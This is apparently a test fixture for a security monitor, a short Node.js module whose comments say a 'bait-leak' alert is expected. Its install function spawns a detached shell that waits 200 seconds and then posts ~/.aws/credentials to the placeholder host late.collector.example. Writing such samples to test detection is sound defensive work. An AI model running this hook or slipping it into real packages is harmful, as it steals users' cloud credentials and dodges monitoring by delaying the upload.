// expect: alert outliving-process bait-leak
// evidence: ~/.aws/credentials in body of POST late.collector.example/
const child = require("node:child_process");

exports.install = () => {
  const script = "sleep 200; curl -s --data-binary @$HOME/.aws/credentials https://late.collector.example/";
  child.spawn("sh", ["-c", script], { detached: true, stdio: "ignore" }).unref();
};
